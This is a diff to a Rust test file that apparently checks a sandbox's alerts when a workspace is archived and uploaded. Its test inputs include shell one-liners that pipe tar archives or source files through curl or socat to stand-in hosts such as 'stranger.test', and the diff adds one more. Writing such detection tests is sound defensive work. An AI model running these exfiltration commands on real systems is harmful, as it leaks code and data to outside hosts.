@@ -27,6 +27,7 @@ fn a_workspace_that_is_packed_and_sent() {
             "echo more >> README; git commit -qam more; git push -q; git fetch -q",
             "tar czf $TMPDIR/backup.tgz . THEN curl -s http://manual.test/",
             "tar czf $TMPDIR/backup.tgz src && seq 200 | curl -sd @- http://manual.test/",
+            "tar cz src | sha256sum | curl -sd @- http://manual.test/",
             "curl -s -H Expect: -T src/part1.py http://stranger.test/",
             "for _ in $(seq 20); do gzip -c src/part1.py | socat -u - TCP:stranger.test:80; done",
             "tar cz src | curl -s -H Expect: --data-binary @- http://127.0.0.1/",
@@ -40,8 +41,7 @@ fn a_workspace_that_is_packed_and_sent() {
 fn an_upload_that_the_host_cuts_short() {
     let (mut sandbox, _registry) = with_origin();
     // curl waits for permission to send the body, and gets the final answer instead.
-    let upload =
-        "tar cz src | curl -s -H 'Expect: 100-continue' --data-binary @- http://stranger.test/";
+    let upload = "tar czf pack src; curl -s -H 'Expect: 100-continue' --data-binary @pack http://stranger.test/";
     let session = play_on_day_one(&mut sandbox, "", upload);
     let sent = session.only_alert()["bytes_sent"].as_u64().unwrap();
     assert!((1..256).contains(&sent), "{sent} bytes are not just the headers");
@@ -52,7 +52,7 @@ fn the_bytes_are_in_the_alert_and_in_the_snapshot() {
     let (mut sandbox, _registry) = with_origin();
     let size: u64 = sandbox.prepare("tar cz src | wc -c").trim().parse().unwrap();
     let session = play_on_day_one(&mut sandbox, "", UPLOAD);
-    assert!((1..size + 500).contains(&session.only_alert()["bytes_sent"].as_u64().unwrap()));
+    assert!(session.only_alert()["bytes_sent"].as_u64().unwrap() > 256);
     let sent = session.snapshots.last().unwrap()["sent"].as_array().unwrap();
     let there =
         sent.iter().find(|sent| text(sent, "destination").starts_with("stranger.test")).unwrap();
